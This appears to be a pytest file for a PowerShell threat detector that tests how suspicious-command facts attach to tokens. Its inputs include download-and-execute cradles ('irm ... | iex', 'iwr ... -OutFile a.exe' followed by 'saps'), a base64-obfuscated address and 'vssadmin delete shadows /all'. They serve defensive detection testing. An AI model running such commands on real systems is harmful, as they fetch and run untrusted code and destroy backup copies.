"""Facts as features: where they stand, and that a bundle fixes them."""

import base64
import hashlib
import json
import shutil
from pathlib import Path

import numpy as np
import pytest

import whyflag
from tests.support import CRADLE, encoded_command
from whyflag.behaviours import knowledge
from whyflag.errors import BundleError
from whyflag.model.bundle import load_bundle
from whyflag.text.facts import BEFORE_FACT
from whyflag.text.tokenizers import TOKENIZERS, tokenize

URL = "https://files.example/a.exe"
ENCODED_URL = base64.b64encode(URL.encode()).decode()
DECODED_URL = f"[Text.Encoding]::UTF8.GetString([Convert]::FromBase64String('{ENCODED_URL}'))"
TINY = Path(__file__).parents[1] / "fixtures/format-3/facts"


def facts_by_word(text, tokenizer=TOKENIZERS["powershell", 3]):
    keys = (key.split(BEFORE_FACT) for key in tokenize(text, tokenizer).in_order())
    return {(word, fact) for word, *facts in keys for fact in facts}


@pytest.mark.parametrize(
    ("word", "fact", "text", "twin"),
    [
        (
            "start-process",
            "download to program",
            f"iwr {URL} -OutFile a.exe\nGet-Date\nsaps a.exe",
            "saps a.exe",
        ),
        ("invoke-expression", "download to code", f"irm {URL} | iex", f"irm {URL}; iex $a"),
        ("downloadfile", "download ending exe", "$c.DownloadFile($u, 'a.exe')", "$c.DownloadFile($u, $f)"),
        ("invoke-webrequest", "address hidden", f"$u = {DECODED_URL}; iwr $u", f"$u = '{URL}'; iwr $u"),
        ("invoke-webrequest", "address bare", "iwr http://198.51.100.4/", "iwr http://127.0.0.1/"),
        ("start-process", "program in temp", 'saps "$env:TEMP\\a.exe"', "saps C:\\Tools\\a.exe"),
        ("<base64>", "address in base64", DECODED_URL, f"'{URL}'"),
    ],
)
def test_a_fact_stands_at_its_word(word, fact, text, twin):
    assert (word, fact) in facts_by_word(text)
    assert fact not in {each for _, each in facts_by_word(twin)}


def test_an_encoded_command_has_the_facts_of_the_command():
    assert facts_by_word(encoded_command(CRADLE)) == facts_by_word(CRADLE) | {
        ("<encoded-command>", "code known")
    }


def test_facts_add_no_token():
    old, new = (tokenize(f"iwr ({DECODED_URL}) | iex", TOKENIZERS["powershell", each]) for each in (2, 3))
    assert [key.split(BEFORE_FACT)[0] for key in new.in_order()] == old.in_order() != new.in_order()


def test_a_behaviour_has_a_gradient_at_its_place_that_the_surrogates_share(powershell):
    bundle, text = powershell.bundle, "Get-Date\nvssadmin delete shadows /all"
    assert ("vssadmin", "behaviour delete-shadow-copies") in facts_by_word(text, bundle.tokenizer)
    row = bundle.embedding.vocabulary.names.index("fact severity critical")
    assert all(each.weight[row] > 0 for each in (bundle.detector, *bundle.surrogates))
    (gradients,) = powershell.engine.gradients([bundle.embed(text)], [1], ensemble=True)
    assert gradients.positions[np.argmax(gradients.contribution)] == 1


def test_neither_a_teams_rules_nor_other_shipped_rules_shift_a_score(tmp_path, monkeypatch):
    before = whyflag.load(TINY).explain(CRADLE, top_k=0)
    rule = {"id": "run-downloaded-code", "name": "Dates", "description": "Dates.", "severity": "low"}
    (tmp_path / "own.yaml").write_text(
        json.dumps({"version": 1, "rules": [rule | {"match": {"command": "x"}}]})
    )
    monkeypatch.setenv("WHYFLAG_RULES_DIR", str(tmp_path))
    monkeypatch.setattr(knowledge, "shipped_rules", lambda: ([], ""))
    explainer = whyflag.load(TINY)
    after = explainer.explain(CRADLE, top_k=0)
    assert (bool(before.behaviours), after.behaviours, after.score) == (True, [], before.score)
    assert "behaviour run-downloaded-code" in {
        each for _, each in facts_by_word(CRADLE, explainer.bundle.tokenizer)
    }


def test_a_bundles_rules_are_verified(tmp_path):
    folder = shutil.copytree(TINY, tmp_path / "own")
    (folder / "behaviours.json").write_bytes(rules := b'{"version": "1", "rules": [{"id": "a"}]}')
    with pytest.raises(BundleError, match=r"behaviours\.json: its checksum"):
        load_bundle(folder)
    manifest = json.loads((folder / "manifest.json").read_text())
    manifest["checksums"]["behaviours.json"] = hashlib.sha256(rules).hexdigest()
    (folder / "manifest.json").write_text(json.dumps(manifest))
    with pytest.raises(BundleError, match=r"behaviours\.json: .*severity"):
        load_bundle(folder)
